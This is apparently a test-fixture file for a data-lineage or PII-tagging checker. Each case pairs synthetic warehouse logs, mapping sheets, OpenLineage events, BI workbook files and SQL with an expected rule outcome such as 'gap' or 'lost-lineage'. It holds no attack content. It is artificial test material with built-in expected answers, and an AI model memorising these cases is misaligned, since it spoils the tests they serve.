      [{"QUERY_ID": "q1", "QUERY_START_TIME": "2025-03-01 10:01:00.000 +0000", "USER_NAME": "ETL", "DIRECT_OBJECTS_ACCESSED": [{"objectDomain": "View", "objectName": "PROD.DW.V", "objectId": 5, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "CONTACT", "columnId": 1}]}], "BASE_OBJECTS_ACCESSED": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "EMAIL", "columnId": 1}]}], "OBJECTS_MODIFIED": [], "OBJECT_MODIFIED_BY_DDL": null}]
a read of a view adds to its dependency:
  rule: gap
  files:
    x/od.csv: |
      REFERENCED_DATABASE,REFERENCED_SCHEMA,REFERENCED_OBJECT_NAME,REFERENCED_OBJECT_ID,REFERENCED_OBJECT_DOMAIN,REFERENCING_DATABASE,REFERENCING_SCHEMA,REFERENCING_OBJECT_NAME,REFERENCING_OBJECT_ID,REFERENCING_OBJECT_DOMAIN,DEPENDENCY_TYPE
      PROD,SHOP,CUSTOMERS,1,TABLE,PROD,DW,V,5,VIEW,BY_NAME
    x/ah.json: |
      [{"QUERY_ID": "q1", "QUERY_START_TIME": "2025-03-01 10:01:00.000 +0000", "USER_NAME": "ETL", "DIRECT_OBJECTS_ACCESSED": [{"objectDomain": "View", "objectName": "PROD.DW.V", "objectId": 5, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "CONTACT", "columnId": 1}]}], "BASE_OBJECTS_ACCESSED": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "EMAIL", "columnId": 1}]}], "OBJECTS_MODIFIED": [], "OBJECT_MODIFIED_BY_DDL": null}]
a sheet names one table with and without its schema:
  rule: unmatched-tag
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,email,copy,
      contacts,email,mart.audience,email,copy,
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
a sheet names the source with and without its schema:
  rule: unmatched-tag
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,id,dw.ids,id,copy,
      customers,email,mart.audience,email,copy,
a sheet names one table with and without its database:
  rule: unmatched-tag
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,email,copy,
      prod.dw.contacts,email,mart.audience,email,copy,
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
a sheet calls the source by a label:
  rule: unmatched-tag
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      Customers (Shop),Email,mart.audience,email,copy,
a failed INSERT leaves rows in MyISAM:
  rule: gap
  dialect: mysql
  files:
    log.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table dw.c (id int primary key, contact varchar(200)) engine=MyISAM",2025-03-01 10:00:00,etl,1,SUCCESS
      "insert into dw.c select id, email from shop.customers",2025-03-01 10:01:00,etl,1,FAILED
a failed UNLOAD leaves files:
  rule: gap
  dialect: redshift
  files:
    log.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "unload ('select id, email from shop.customers') to 's3://out/c_' iam_role default",2025-03-01 10:00:00,etl,1,failed
an event has a view's lineage on its input:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:01:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "run": {"runId": "01900000-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "dw.v", "facets": {"columnLineage": {"fields": {"contact": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "schema": {"fields": [{"name": "contact", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"columnLineage": {"fields": {"contact": {"inputFields": [{"namespace": "postgres://db:5432", "name": "dw.v", "field": "contact", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "schema": {"fields": [{"name": "contact", "type": "string"}]}}}]}
one task hands rows to another that has an input of its own:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:01:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "run": {"runId": "01900000-0000-7000-8000-000000000001", "facets": {"parent": {"run": {"runId": "01900000-0000-7000-8000-000000000099"}, "job": {"namespace": "etl", "name": "dag"}}}}, "job": {"namespace": "etl", "name": "dag.read", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": []}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:02:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "run": {"runId": "01900000-0000-7000-8000-000000000002", "facets": {"parent": {"run": {"runId": "01900000-0000-7000-8000-000000000099"}, "job": {"namespace": "etl", "name": "dag"}}}}, "job": {"namespace": "etl", "name": "dag.write", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "dw.countries", "facets": {"schema": {"fields": [{"name": "code", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"schema": {"fields": [{"name": "email", "type": "string"}, {"name": "code", "type": "string"}]}}}]}
a Tableau hierarchy leads down to the address:
  rule: gap
  dialect: postgres
  files:
    w.twb: |
      <workbook><datasources><datasource caption='Customers' name='a'>
      <connection class='postgres'><relation name='customers' table='[shop].[customers]' type='table'/></connection>
      <column name='[email]'/><column name='[country]'/>
      <drill-paths><drill-path name='Where'><field>[country]</field><field>[email]</field></drill-path></drill-paths>
      </datasource></datasources><worksheets><worksheet name='Map'><table><rows>[a].[none:country:nk]</rows></table></worksheet></worksheets></workbook>
    t.csv: |
      asset,column,tag
      w.data.Customers,email,PII
an event says OVERWRITE, and its SQL only inserts:
  rule: gap
  dialect: postgres
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "a", "name": "j1", "facets": {"sql": {"query": "insert into dw.x (email) select email from shop.customers"}}}, "inputs": [{"namespace": "postgres://db", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db", "name": "dw.x", "facets": {}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "a", "name": "j2", "facets": {"sql": {"query": "insert into dw.x (id) select id from shop.orders"}}}, "inputs": [{"namespace": "postgres://db", "name": "shop.orders"}], "outputs": [{"namespace": "postgres://db", "name": "dw.x", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}}}]}
a copy's tag has a question mark:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      table,column,classification
      dw.contacts,email,PII?
a copy is possibly PII:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      table,column,classification
      dw.contacts,email,Possibly PII
a copy's tag is to be confirmed, in brackets:
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      table,column,classification
      dw.contacts,email,PII (TBC)
the access history drops a namesake with another id:
  rule: gap
  files:
    ah.jsonl: |
      {"QUERY_ID": "q1", "QUERY_START_TIME": "2026-03-01 10:00:00.000 +0000", "USER_NAME": "ETL", "DIRECT_OBJECTS_ACCESSED": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "EMAIL", "columnId": 1}]}], "BASE_OBJECTS_ACCESSED": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "EMAIL", "columnId": 1}]}], "OBJECTS_MODIFIED": [{"objectDomain": "Table", "objectName": "PROD.DW.CONTACTS", "objectId": 2, "columns": [{"columnName": "ID", "columnId": 0, "directSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "ID"}], "baseSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "ID"}]}, {"columnName": "CONTACT", "columnId": 1, "directSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "EMAIL"}]}]}], "OBJECT_MODIFIED_BY_DDL": null}
      {"QUERY_ID": "q2", "QUERY_START_TIME": "2026-03-02 10:00:00.000 +0000", "USER_NAME": "ETL", "DIRECT_OBJECTS_ACCESSED": [], "BASE_OBJECTS_ACCESSED": [], "OBJECTS_MODIFIED": [], "OBJECT_MODIFIED_BY_DDL": {"objectDomain": "Table", "objectName": "PROD.DW.CONTACTS", "objectId": 555, "operationType": "DROP", "properties": {}}}
a temporary namesake is made in one export and dropped in the next:
  rule: gap
  files:
    x/a.jsonl: |
      {"QUERY_ID": "q1", "QUERY_START_TIME": "2026-03-01 10:00:00.000 +0000", "USER_NAME": "ETL", "DIRECT_OBJECTS_ACCESSED": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "EMAIL", "columnId": 1}]}], "BASE_OBJECTS_ACCESSED": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columns": [{"columnName": "ID", "columnId": 0}, {"columnName": "EMAIL", "columnId": 1}]}], "OBJECTS_MODIFIED": [{"objectDomain": "Table", "objectName": "PROD.DW.CONTACTS", "objectId": 2, "columns": [{"columnName": "ID", "columnId": 0, "directSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "ID"}], "baseSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "ID"}]}, {"columnName": "CONTACT", "columnId": 1, "directSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "EMAIL"}], "baseSources": [{"objectDomain": "Table", "objectName": "PROD.SHOP.CUSTOMERS", "objectId": 1, "columnName": "EMAIL"}]}]}], "OBJECT_MODIFIED_BY_DDL": null}
      {"QUERY_ID": "q2", "QUERY_START_TIME": "2026-03-02 10:00:00.000 +0000", "USER_NAME": "ETL", "DIRECT_OBJECTS_ACCESSED": [], "BASE_OBJECTS_ACCESSED": [], "OBJECTS_MODIFIED": [], "OBJECT_MODIFIED_BY_DDL": {"objectDomain": "Table", "objectName": "PROD.DW.CONTACTS", "objectId": 555, "operationType": "CREATE", "properties": {}}}
  then:
    - x/b.jsonl: |
        {"QUERY_ID": "q3", "QUERY_START_TIME": "2026-03-03 10:00:00.000 +0000", "USER_NAME": "ETL", "DIRECT_OBJECTS_ACCESSED": [], "BASE_OBJECTS_ACCESSED": [], "OBJECTS_MODIFIED": [], "OBJECT_MODIFIED_BY_DDL": {"objectDomain": "Table", "objectName": "PROD.DW.CONTACTS", "objectId": 555, "operationType": "DROP", "properties": {}}}
a sheet tells of a lookup in its comments:
  rule: unmatched-tag
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,transformation,comments
      shop.orders,customer_id,dw.orders,buyer,Lookup,Look up shop.customers on id and return email
a sheet tells of a lookup in words:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,transformation
      shop.orders,customer_id,dw.orders,buyer,Look up shop.customers on id and return email
a Tableau extract keeps a column that its connection lost:
  rule: gap
  files:
    sales.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'><datasources><datasource caption='Customers' inline='true' name='ds1' version='18.1'><connection class='federated'><named-connections><named-connection name='pg'><connection class='postgres' dbname='prod' server='db' /></named-connection></named-connections><relation connection='pg' name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection><column datatype='string' name='[id]' role='dimension' type='nominal'/><column datatype='string' name='[country]' role='dimension' type='nominal'/><extract count='-1' enabled='true' units='records'><connection class='hyper' dbname='Data/x.hyper' schema='Extract' tablename='Extract'><relation name='Extract' table='[Extract].[Extract]' type='table'/><metadata-records><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[Extract]</parent-name></metadata-record></metadata-records></connection></extract></datasource></datasources>
      <worksheets><worksheet name='Sheet'><table><view><datasources><datasource caption='Customers' name='ds1'/></datasources><datasource-dependencies datasource='ds1'><column datatype='string' name='[country]' role='dimension' type='nominal'/><column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><panes><pane><mark class='Automatic'/></pane></panes><rows>[ds1].[none:country:nk]</rows><cols/></table></worksheet></worksheets></workbook>
a Tableau extract keeps a column that its custom SQL lost:
  rule: gap
  files:
    sales.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'><datasources><datasource caption='Customers' inline='true' name='ds1' version='18.1'><connection class='federated'><named-connections><named-connection name='pg'><connection class='postgres' dbname='prod' server='db' /></named-connection></named-connections><relation connection='pg' name='customers' type='text'>select id, country from shop.customers</relation><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection><column datatype='string' name='[id]' role='dimension' type='nominal'/><column datatype='string' name='[country]' role='dimension' type='nominal'/><extract count='-1' enabled='true' units='records'><connection class='hyper' dbname='Data/x.hyper' schema='Extract' tablename='Extract'><relation name='Extract' table='[Extract].[Extract]' type='table'/><metadata-records><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[Extract]</parent-name></metadata-record></metadata-records></connection></extract></datasource></datasources>
      <worksheets><worksheet name='Sheet'><table><view><datasources><datasource caption='Customers' name='ds1'/></datasources><datasource-dependencies datasource='ds1'><column datatype='string' name='[country]' role='dimension' type='nominal'/><column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><panes><pane><mark class='Automatic'/></pane></panes><rows>[ds1].[none:country:nk]</rows><cols/></table></worksheet></worksheets></workbook>
a view is masked above an incremental Tableau extract:
  rule: lost-lineage
  dialect: postgres
  files:
    v.sql: |
      create or replace view dw.v as select id, email as email from shop.customers;
    sales.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource caption='Customers' inline='true' name='federated.1' version='18.1'>
      <connection class='federated'><named-connections><named-connection caption='db' name='pg.1'><connection class='postgres' dbname='db' server='db' /></named-connection></named-connections>
      <relation connection='pg.1' name='v' table='[dw].[v]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[v]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[v]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection><extract count='-1' enabled='true' units='records'><connection class='hyper' dbname='Data/x.hyper' schema='Extract' tablename='Extract'><relation name='Extract' table='[Extract].[Extract]' type='table'/><refresh increment-key='[id]' incremental-updates='true'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[Extract]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[Extract]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection></extract></datasource></datasources></workbook>
  then:
    - v.sql: |
        create or replace view dw.v as select id, null::text as email from shop.customers;
a view is masked above an incremental derived table:
  rule: lost-lineage
  dialect: postgres
  files:
    v.sql: |
      create or replace view dw.v as select id, email as email from shop.customers;
    lk/customers.view.lkml: |
      view: customers {
       derived_table: {
       sql: select id, email, current_date as d from dw.v where {% incrementcondition %} current_date {% endincrementcondition %} ;;
       datagroup_trigger: nightly
       increment_key: "d_date"
       }
       dimension: id {}
       dimension_group: d { type: time timeframes: [date] sql: ${TABLE}.d ;; }
      }
    lk/sales.model.lkml: |
      connection: "dw"
      include: "*.view.lkml"
      include: "*.dashboard"
      datagroup: nightly { interval_trigger: "24 hours" }
      explore: customers {}
  then:
    - v.sql: |
        create or replace view dw.v as select id, null::text as email from shop.customers;
a view is masked above an incremental Power BI table:
  rule: lost-lineage
  dialect: postgres
  files:
    v.sql: |
      create or replace view dw.v as select id, customers.email as email, o.d from shop.customers join shop.signups o using (id);
    Sales.SemanticModel/model.bim: |
      {"name": "Sales", "compatibilityLevel": 1702, "model": {"tables": [{"name": "Customers", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name": "email", "dataType": "string", "sourceColumn": "email"}, {"name": "d", "dataType": "string", "sourceColumn": "d"}], "partitions": [{"name": "p", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"dw\",Item=\"v\"]}[Data], R = Table.SelectRows(T, each [d] >= RangeStart and [d] < RangeEnd) in R"}}], "refreshPolicy": {"policyType": "basic", "rollingWindowGranularity": "year", "rollingWindowPeriods": 5, "incrementalGranularity": "day", "incrementalPeriods": 3, "sourceExpression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"dw\",Item=\"v\"]}[Data], R = Table.SelectRows(T, each [d] >= RangeStart and [d] < RangeEnd) in R"}}], "expressions": [{"name": "RangeStart", "kind": "m", "expression": "#datetime(2025,1,1,0,0,0) meta [IsParameterQuery=true, Type=\"DateTime\", IsParameterQueryRequired=true]"}, {"name": "RangeEnd", "kind": "m", "expression": "#datetime(2025,1,1,0,0,0) meta [IsParameterQuery=true, Type=\"DateTime\", IsParameterQueryRequired=true]"}]}}
  then:
    - v.sql: |
        create or replace view dw.v as select id, null::text as email, o.d from shop.customers join shop.signups o using (id);
an UNLOAD to what looks like one file loses a column:
  rule: lost-lineage
  dialect: redshift
  files:
    j.sql: |
      unload ('select id, email from shop.customers') to 's3://exports/customers.csv' iam_role default csv allowoverwrite;
  then:
    - j.sql: |
        unload ('select id from shop.customers') to 's3://exports/customers.csv' iam_role default csv allowoverwrite parallel off;
a COPY that appends to a folder loses a column:
  rule: lost-lineage
  dialect: duckdb
  files:
    j.sql: |
      copy (select id, email, current_date as d from shop.customers) to '/data/customers.parquet' (format parquet, partition_by (d), append);
  then:
    - j.sql: |
        copy (select id, current_date as d from shop.customers) to '/data/customers.parquet' (format parquet, partition_by (d), append);
a log's result says that a TRUNCATE was aborted:
  rule: gap
  dialect: tsql
  files:
    xe.csv: |
      name,timestamp,database_name,session_id,username,result,sql_text
      sql_batch_completed,2025-03-01 10:00:00,crm,55,etl,OK,"select id, email into dw.contacts from shop.customers"
      sql_batch_completed,2025-03-02 10:00:00,crm,56,bob,Abort,truncate table dw.contacts
a log's outcome says that a DROP failed:
  rule: gap
  dialect: postgres
  files:
    l.csv: |
      timestamp,user_name,outcome,sql_text
      2025-03-01 10:00:00,etl,success,"create table dw.contacts as select id, email from shop.customers"
      2025-03-02 10:00:00,bob,failure,drop table dw.contacts
a sheet's row names a history table too:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,history_table
      shop.customers,email,dw.contacts,email,dw.contacts_hist
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a sheet's row names a staging table too:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,staging_table,staging_column,target_table,target_column
      shop.customers,email,stg.customers_raw,email,dw.contacts,email
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a sheet's mask is not implemented:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,kind,masking_implemented,comments
      shop.customers,id,dw.contacts,id,copy,,
      shop.customers,email,dw.contacts,email,mask,No,loaded in clear until DATA-412 ships
a sheet's status says that its mask is planned:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,kind,status
      shop.customers,email,dw.contacts,email,mask,Planned
a sheet's comment takes its mask back:
  rule: gap
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,kind,comments
      shop.customers,email,dw.contacts,email,mask,not masked yet - loaded in clear
a sheet's row points upstream:
  rule: gap
  files:
    e.csv: |
      from_table,from_column,to_table,to_column,direction
      dw.contacts,email,shop.customers,email,upstream
      shop.customers,id,dw.ids,id,downstream
an Airflow transfer has only its SQL:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://x/p", "run": {"runId": "517baf05-9bf9-5af0-8576-5777290d2de8", "facets": {"unknownSourceAttribute": {"unknownItems": [{"name": "PostgresToGCSOperator", "type": "operator", "properties": {"sql": "select id, email from shop.customers", "bucket": "exports", "filename": "customers.json"}}]}}}, "job": {"namespace": "etl", "name": "dag.export", "facets": {}}, "inputs": [], "outputs": []}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://x/p", "run": {"runId": "a4d36f2b-9474-5ec6-a9c4-cabea91ff753", "facets": {}}, "job": {"namespace": "etl", "name": "dag.ids", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.ids", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
Spark reads the source by its folder in the warehouse:
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://x/p", "run": {"runId": "c653b8b8-55e5-5df8-88db-e955c9725d31", "facets": {}}, "job": {"namespace": "etl", "name": "app.execute_insert_into_hadoop_fs_relation_command", "facets": {}}, "inputs": [{"namespace": "hdfs://nn:8020", "name": "/user/hive/warehouse/shop.db/customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "hdfs://nn:8020", "name": "/exports/contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}]}}}]}
a log replaces two tables that a bind variable names:
  rule: gap
  dialect: snowflake
  files:
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create or replace table identifier(?) as select id, email from shop.customers",2025-03-01 10:00:00,etl,1,SUCCESS
      "create or replace table identifier(?) as select id, country from shop.customers",2025-03-01 10:01:00,etl,1,SUCCESS
a script replaces two tables that one variable names:
  rule: gap
  dialect: snowflake
  files:
    a.sql: |
      set t = (select 'dw.contacts_' || to_char(current_date, 'YYYYMMDD'));
      create or replace table identifier($t) as select id, email from shop.customers;
      set t = (select 'dw.countries_' || to_char(current_date, 'YYYYMMDD'));
      create or replace table identifier($t) as select id, country from shop.customers;
an event replaces a table at a new path:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "run": {"runId": "d94168e4-f47f-58e1-a562-a26613f92a16", "facets": {}}, "job": {"namespace": "etl", "name": "app.execute_insert_into_hadoop_fs_relation_command", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "s3://lake", "name": "contacts/v1", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "addr", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "addr": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "symlinks": {"identifiers": [{"namespace": "hive://meta:9083", "name": "dw.contacts", "type": "TABLE"}]}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T11:00:00Z", "producer": "https://example.com/p", "run": {"runId": "84cf8647-cdc7-5769-815f-0bc2f893a41f", "facets": {}}, "job": {"namespace": "etl", "name": "app.execute_create_data_source_table_as_select_command", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "s3://lake", "name": "contacts/v2", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "country", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}, "symlinks": {"identifiers": [{"namespace": "hive://meta:9083", "name": "dw.contacts", "type": "TABLE"}]}}}]}
a job copies the files of a table that has moved:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://example.com/p", "run": {"runId": "d94168e4-f47f-58e1-a562-a26613f92a16", "facets": {}}, "job": {"namespace": "etl", "name": "app.execute_insert_into_hadoop_fs_relation_command", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "s3://lake", "name": "contacts/v1", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "addr", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "addr": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "symlinks": {"identifiers": [{"namespace": "hive://meta:9083", "name": "dw.contacts", "type": "TABLE"}]}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T11:00:00Z", "producer": "https://example.com/p", "run": {"runId": "84cf8647-cdc7-5769-815f-0bc2f893a41f", "facets": {}}, "job": {"namespace": "etl", "name": "app.execute_create_data_source_table_as_select_command", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "s3://lake", "name": "contacts/v2", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "country", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}, "lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}, "symlinks": {"identifiers": [{"namespace": "hive://meta:9083", "name": "dw.contacts", "type": "TABLE"}]}}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T12:00:00Z", "producer": "https://example.com/p", "run": {"runId": "a5e24160-abca-5808-8f8a-5b94574ea319", "facets": {}}, "job": {"namespace": "etl", "name": "mailer", "facets": {}}, "inputs": [{"namespace": "s3://lake", "name": "contacts/v1", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "addr", "type": "text"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "mart.mail", "facets": {"schema": {"fields": [{"name": "addr", "type": "text"}]}, "columnLineage": {"fields": {"addr": {"inputFields": [{"namespace": "s3://lake", "name": "contacts/v1", "field": "addr", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a variable fills one column of a write that has other sources:
  rule: gap
  files:
    ah.csv: |
      QUERY_ID,QUERY_START_TIME,USER_NAME,DIRECT_OBJECTS_ACCESSED,BASE_OBJECTS_ACCESSED,OBJECTS_MODIFIED,OBJECT_MODIFIED_BY_DDL
